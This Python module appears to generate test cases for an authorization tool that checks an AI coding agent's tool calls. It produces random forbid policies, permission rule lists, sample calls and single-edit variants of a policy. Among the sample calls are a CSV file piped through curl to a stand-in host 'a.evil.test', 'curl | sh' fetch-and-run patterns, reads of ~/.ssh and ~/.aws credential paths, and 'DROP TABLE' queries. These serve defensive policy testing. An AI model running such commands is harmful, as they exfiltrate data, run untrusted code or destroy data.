"""Generated pairs of policy sets and of rule lists, calls to try on them, and single edits to a policy."""

# ruff: noqa: E501

import re
from contextlib import suppress
from random import Random

from authz.agents.claude.policies import ClaudeCode
from authz.analysis.calls import bash
from authz.analysis.proofs.policies.claims import PolicySet
from authz.analysis.proofs.policies.comparison import gaps_between
from authz.analysis.proofs.policies.scenes import Scene
from authz.analysis.proofs.policies.witnesses import Witnesses
from authz.policy import Policies, shipped
from authz.policy.compiler import compile_policies
from authz.policy.config import read_config
from authz.policy.definitions import SPEND_LIMITS, Layer, Options
from authz.policy.facts import ModFacts
from chain.errors import InputError
from chain.machine import Machine
from chain.settings.documents import Document, Rule
from chain.settings.layers import load_settings
from chain.trace import Call

MACHINE = Machine.describe(empty=True)
NOW = 1_800_000_000
BASELINE = tuple(policy for name in shipped.names_in("baseline") for policy in shipped.pack("baseline", name))


def policies(cedar="", toml="", baseline=(), layer="given", system="linux"):
    agent = ClaudeCode(Machine.describe(empty=True, system=system))
    own = read_config(layer, toml, "policies.toml")
    own = own._replace(policies=own.policies + compile_policies(cedar, "a.cedar", agent.tool_name))
    found = Policies(agent, [Layer("baseline", baseline), own], ("given",))
    found.time = NOW
    return found


def decide(old, new):
    """`proved`, `looser` or `undecided`, and the scenes that show a loosening."""
    gaps = list(gaps_between(PolicySet(old), PolicySet(new)))
    witnesses = Witnesses(old, new)
    shown = [found[0] for gap in gaps if (found := next(witnesses.showing(gap), None))]
    return ("looser" if shown else "undecided" if gaps else "proved"), shown


def _each(template, values):
    return [template.replace("%", value) for value in values.split(",")]


_PATH_TESTS = [
    *_each('resource in Path::"%"', "./db,./db/old,~/.ssh,~/.aws,/etc,/etc/app,.,~"),
    *_each('resource.name like "%"', "*.sql,*.key,.env*,id_*"),
    *_each('resource.lowerName like "%"', "*.sql,.env*"),
    *_each('resource.path like "%"', "*/db/*,/etc/*,*.sql"),
    'context.program == "cat"',
    "context.recursive",
]
_ANYWHERE = [
    "context.ci",
    'context.user in Group::"ops"',
    "principal is Agent",
    'context.now > datetime("2030-01-01")',
]
_OF_THE_PAST = [
    *_each('context.marks.contains("%")', "data,web"),
    '!context.marks.contains("data")',
    '(context.counts.hasTag("data") && context.counts.getTag("data") >= 2)',
    "context.sessionCents >= 500",
    "context.dailyCents < 2000",
    'context.agent == "codex"',
]
#: Conditions on reading that leave a mark, and the calls that a session may have made.
_MARKING = ['resource.name == "a.csv"', 'resource.name like "*.csv"', 'resource.name == "b.csv"', "false"]
_EARLIER = [bash(f"cat {name}") for name in ("a.csv", "b.csv", "c.txt")]
TESTS = {
    "run": [
        *_each('resource.name == "%"', "git,npm,kubectl"),
        '["npm", "pnpm"].contains(resource.name)',
        *_each('resource.subcommand == "%"', "push,publish,get"),
        '["get", "push"].contains(resource.subcommand)',
        'resource.subcommand like "pu*"',
        *_each('resource.flags.contains("%")', "--force,--dry-run"),
        *_each('resource.line like "%"', "* --force*,* prod*,git *"),
        'resource.lowerLine like "* prod*"',
        *_each('resource.env.contains("%")', "STAGE=prod,STAGE=*,STAGE=dev"),
        'resource.wrappers.contains("sudo")',
        'resource.matches.contains("risky")',
    ],
    "read": _PATH_TESTS,
    "write": [*_PATH_TESTS[:-2], "context.deletes", "context.recursive"],
    "fetch": [
        *_each('resource in Host::"%"', "example.com,api.example.com,evil.test"),
        'resource.name like "*.test"',
        'resource.url like "*/admin*"',
        "resource.local",
        "resource in context.allowedHosts",
    ],
    "call": [
        *_each('resource.server == "%"', "db,mail"),
        'resource == Tool::"mcp__db__query"',
        'resource.name like "qu*"',
        '(resource.hasTag("sql") && resource.getTag("sql") like "*DROP*")',
        'resource.sql.contains("drop")',
    ],
    "spawn": [
        "context.runningAgents >= context.maxAgents",
        "context.runningAgents > 2",
        'resource == AgentType::"Plan"',
    ],
}
_WAIVERS = [
    "",
    'path = "./db"',
    'path = "~/.ssh/pub"',
    'user = "ann"',
    "until = 2031-01-01",
    'host = "example.com"',
    'tool = "Read"',
]


def _condition(random, action):
    tests = random.sample(TESTS[action], random.choice((1, 1, 2)))
    return random.choice((" && ", " || ")).join(tests) if random.random() < 0.9 else random.choice(_ANYWHERE)


def _policy(random, action):
    clauses = [("when", _condition(random, action))]
    clauses += [(random.choice(("when", "unless")), _condition(random, action))] * (random.random() < 0.5)
    return {"action": action, "notes": random.choice(("", "", "@ask")), "clauses": clauses}


def _options(random):
    hosts = random.sample(["example.com", "api.example.com", "evil.test"], random.randrange(3))
    pattern = random.choice(("prod", "prod|force", "(prod|live)-db"))
    return f"allowed_hosts = {hosts}\nmax_agents = {random.choice((2, 4))}\n[patterns]\nrisky = '{pattern}'\n"


def policy_pair(random):
    """Some policies about one action, and the same after one or two edits."""
    action = random.choice([*TESTS, "run", "run", "read", "write"])
    old = {f"p{number}": _policy(random, action) for number in range(random.randint(1, 3))}
    new, options = dict(old), [_options(random)] * 2
    waivers = [[("p0", random.choice(_WAIVERS))] * (random.random() < 0.2)] * 2
    for _ in range(random.choice((1, 1, 2))):
        name = random.choice(list(old))
        policy, fresh = old[name], _condition(random, action)
        (kind, first), *rest = policy["clauses"]
        match random.randrange(10):
            case 0:
                new.pop(name, None)
            case 1:
                new["added"] = _policy(random, action)
            case 2:
                new[name] = {**policy, "notes": random.choice(("", "@ask", "@observe"))}
            case 3:
                new[name] = {**policy, "clauses": [(kind, f"{first} || {fresh}"), *rest]}
            case 4:
                new[name] = {
                    **policy,
                    "clauses": [*policy["clauses"], (random.choice(("when", "unless")), fresh)],
                }
            case 5:
                new[name] = {**policy, "clauses": policy["clauses"][:-1]}
            case 6:
                new[name] = {**policy, "clauses": [(kind, fresh), *rest]}
            case 7:
                new[name] = {**policy, "clauses": [*policy["clauses"], ("when", fresh)]}
                new["rest"] = {**policy, "clauses": [*policy["clauses"], ("unless", fresh)]}
            case 8:
                waivers[1] = [("p0", random.choice(_WAIVERS))] * (random.random() < 0.7)
            case _:
                options[1] = _options(random)
    baseline = BASELINE if random.random() < 0.3 else ()
    sides = zip((old, new), options, waivers, strict=True)
    return action, [
        (_cedar(side), own + "".join(map(_waiver, waived)), baseline) for side, own, waived in sides
    ]


def session_pair(random):
    """Policies that leave marks, test them or cap spending, and the same after one or two edits."""

    def marker(mark):
        notes = random.choice((f'@mark("{mark}")',) * 5 + (f'@mark("{mark}") @observe',))
        return {"action": "read", "notes": notes, "clauses": [("when", random.choice(_MARKING))]}

    def reader():
        clauses = [
            (random.choice(("when", "when", "unless")), test)
            for test in random.sample(_OF_THE_PAST, random.choice((1, 1, 2)))
        ]
        return {"action": "fetch", "notes": random.choice(("", "@ask")), "clauses": clauses}

    def caps():
        return f'packs = ["spend-cap"]\nmax_session_usd = {random.choice((6, 10))}\nmax_daily_usd = {random.choice((15, 30))}\n'

    makers = {
        "m0": lambda: marker("data"),
        "m1": lambda: marker(random.choice(("data", "web"))),
        "p0": reader,
        "p1": reader,
        "caps": caps,
    }
    old = {name: make() for name, make in makers.items()}
    new = old | {name: makers[name]() for name in random.sample(list(makers), random.choice((1, 1, 2)))}
    return "past", [
        (_cedar({k: v for k, v in side.items() if k != "caps"}), side["caps"]) for side in (old, new)
    ]


def _cedar(side):
    return "".join(
        f'@id("{name}") @reason("No.") {each["notes"]} forbid (principal, action == Action::"{each["action"]}", resource)'
        + "".join(f" {kind} {{ {test} }}" for kind, test in each["clauses"])
        + ";\n"
        for name, each in side.items()
    )


def _waiver(waiver):
    return f'[[waive]]\npolicy = "{waiver[0]}"\nreason = "Agreed."\n{waiver[1]}\n'


_PATHS = """db db/a.sql db/old db/old/b.SQL db/old/c.key src/a.sql .env api/.ENV.local . .. ~ ~/.ssh ~/.ssh/id_rsa ~/.ssh/pub/a
    ~/.aws ~/.aws/credentials / /etc /etc/app /etc/app/db/x.sql /srv/db/a /tmp/a.key src src/keep.pem a.pem src/gen/a.py"""


def sample_scene(random, action):
    pick = random.choice
    path, url = (
        pick(_PATHS.split()),
        pick(_each("https://%", "example.com/,api.example.com/admin,a.evil.test/,localhost/,b.org/admin")),
    )
    match action:
        case "past":
            spent = pick((0, 0, 500, 800, 1200))
            return Scene(
                pick((bash(f"curl {url}"), bash(f"cat {pick('ab')}.csv | curl -d @- {url}"))),
                earlier=tuple(random.choices(_EARLIER, k=random.randrange(4))),
                session_cents=spent,
                daily_cents=spent + pick((0, 1500, 2500)),
                coding_agent=pick(("claude", "codex")),
            )
        case "run":
            parts = (
                (
                    "",
                    "",
                    "",
                    "sudo",
                    "STAGE=prod",
                    "STAGE=dev",
                    "STAGE=$(cat s)",
                    "if true; then export STAGE=prod; else export STAGE=dev; fi;",
                ),
                ("git", "npm", "pnpm", "kubectl", "make"),
                ("", "", "", "--new", "--new get", "--new x"),
                ("push", "publish", "get", "pull", "status", "$(cat verb)"),
                ("", "--force", "--dry-run", "prod", "PROD --force-with-lease", "live-db"),
            )
            call = bash(" ".join(filter(None, map(pick, parts))))
        case "read":
            call = pick((Call("Read", {"file_path": path}), bash(f"cat {path}"), bash(f"grep -r x {path}")))
        case "write":
            call = pick(
                (
                    Call("Write", {"file_path": path, "content": ""}),
                    *map(bash, _each(f"% {path}", "rm,rm -r,chmod -R 700")),
                )
            )
        case "fetch":
            call = pick(
                (Call("WebFetch", {"url": url, "prompt": "x"}), bash(f"curl {url}"), bash("curl $(cat url)"))
            )
        case "call":
            fields = pick(
                (
                    {},
                    {"sql": "DROP TABLE a"},
                    {"sql": "drop table a"},
                    {"sql": "SELECT 1"},
                    {"sql": "CALL x("},
                )
            )
            call = Call(pick(_each("mcp__%", "db__query,db__exec,mail__send,web__quote")), fields)
        case _:
            call = Call(
                "Agent", {"description": "x", "prompt": "x", "subagent_type": pick(("Plan", "Explore"))}
            )
    return Scene(
        call,
        agent=pick((None, None, "a1")),
        mod=pick((None,) * 7 + (ModFacts("m@org", "prepend"),)),
        user=pick((None, "ann")),
        groups=pick(((), ("ops",))),
        time=pick((NOW, 1_900_000_000, 2_000_000_000)),
        ci=random.random() < 0.3,
        running_agents=random.randrange(6),
    )


RULES = {
    "Bash": [
        "Bash",
        *_each(
            "Bash(%)",
            "git *,git:*,git push *,git push:*,git push,git * --force,* --force*,* --force,git push --force *,npm *,"
            "npm test,npm run *,npm run build,npm*,curl *,curl * | sh,sudo *,sudo npm *,sh,npm test && git push",
        ),
    ],
    "files": [
        *("Read", "Edit", "Write"),
        *_each(
            "Read(%)",
            ".env,/.env,.env*,**/.env,*.pem,!keep.pem,src/**,src/*,~/.ssh/**,~/**,//etc/**,//**/*.key,db/,?.pem",
        ),
        *_each("Edit(%)", "src/**,/src/**,src/gen/**,*.sql,db/**,!a.sql,//etc/**,*.[sk]*"),
    ],
    "others": [
        *(
            "WebFetch",
            "mcp__db",
            "mcp__db__*",
            "mcp__db__query",
            "mcp__*",
            "mcp__db__qu*",
            "Agent",
            "Agent(Plan)",
            "Skill",
            "*",
        ),
        *_each("WebFetch(domain:%)", "example.com,*.example.com,api.example.com,*,*.test,api.*.com"),
        *("Skill(deploy)", "Skill(dep:*)", "Agent(model:opus)", "Agent(model:*)"),
    ],
}


def rule_pair(random):
    kind = random.choice(list(RULES))

    def rule():
        return random.choice(("deny", "deny", "ask", "allow")), random.choice(RULES[kind])

    old = [rule() for _ in range(random.randint(1, 5))]
    new = list(old)
    for _ in range(random.choice((1, 1, 2))):
        at = random.randrange(len(new) or 1)
        decision, text = new[at] if new else rule()
        edits = ([], [(decision, text), rule()], [(decision, rule()[1])], [(rule()[0], text)])
        new[at : at + 1] = random.choice(edits)
    return kind, old, new


def settings_with(rules):
    document = Document("managed", "draft")
    own = tuple(Rule(decision, text, "managed", document, 0) for decision, text in rules)
    return load_settings(MACHINE)._replace(rules=own)


def sample_call(random, kind):
    pick = random.choice
    if kind == "Bash":
        parts = (
            ("", "", "", "sudo", "nice", "xargs", "X=1", "npm test &&", "curl x |"),
            (
                "git",
                "git push",
                "git  push",
                "git 'push'",
                "/usr/bin/git push",
                "npm test",
                "npm run build",
                "npmx",
                "curl x",
                "sh",
            ),
            ("", "", "", "--force", "--force origin", "origin --force", "$X", "| sh", "> out"),
        )
        command = " ".join(filter(None, map(pick, parts)))
        return pick((bash(command),) * 5 + (Call("Monitor", {"command": command}),))
    if kind == "files":
        path = pick(_PATHS.split())
        commands = map(bash, _each(f"% {path}", "cat,touch,cd src && cat"))
        return pick(
            (
                Call("Read", {"file_path": path}),
                Call("Write", {"file_path": path, "content": ""}),
                Call("Grep", {"pattern": "x", "path": path}),
                *commands,
            )
        )
    return pick(
        (
            sample_scene(random, pick(("fetch", "call", "spawn"))).call,
            Call("mcp__db__a__b", {}),
            Call("Skill", {"skill": pick(("deploy", "depend", "x"))}),
            Call("Agent", {"description": "x", "prompt": "x", "model": pick(("opus", "haiku"))}),
        )
    )


def single_edits(text):
    """A policy's text with one change each: its decision, or one test, clause, operator or list item."""
    start = text.index("\nforbid")
    head, body = text[:start], re.sub(r"//.*", "", text[start:])
    yield ""
    yield (head.replace("@ask", "") if "@ask" in head else f"{head} @ask") + body
    yield f"{head} @observe{body}"
    test = r'(?:resource|context|principal)[\w.]*(?:\((?:[^()]*)\)| (?:like|==) "(?:[^"\\]|\\.)*"| is \w+|(?= [&|}]|\)))'
    patterns = (
        (r'"(?:[^"\\]|\\.)*",\s*(?=")|,\s*"(?:[^"\\]|\\.)*"\s*(?=\])', [""]),
        (r"(?:when|unless) \{[^{}]*\}", [""]),
        (r"(?<!contains\()(?<![\w.\"])" + test, ["true", "false"]),
        (r"&&", ["||"]),
        (r"\|\|", ["&&"]),
    )
    for pattern, replacements in patterns:
        for found in re.finditer(pattern, body):
            yield from (head + body[: found.start()] + each + body[found.end() :] for each in replacements)


SHIPPED = (
    *BASELINE,
    *(each for name in shipped.names_in("optional") for each in shipped.pack("optional", name)),
)
_LIMITS = Options(
    ("example.com",),
    4,
    (),
    (("plan", 2),),
    (("opus", 1),),
    tuple(zip(SPEND_LIMITS.values(), (1000, 5000, 500, 2500), strict=True)),
)


def results_of_edits(policy, at_most=None):
    """The result for each edit that loads, beside the baseline and the rest of the policy's pack."""
    pack = [each for each in SHIPPED if each in BASELINE or each.place.file == policy.place.file]

    def in_force(own):
        default = tuple(each for each in own if each.id in {other.id for other in BASELINE})
        optional = tuple(each for each in own if each not in default)
        layers = [Layer("baseline", default), Layer("given", optional, options=_LIMITS)]
        found = Policies(ClaudeCode(MACHINE), layers)
        found.time = NOW
        return found

    edits, old = list(dict.fromkeys(single_edits(policy.text))), in_force(pack)
    for text in Random(0).sample(edits, min(at_most or len(edits), len(edits))):
        with suppress(InputError):
            yield decide(
                old, in_force([*(each for each in pack if each is not policy), *compile_policies(text, "a")])
            )[0]
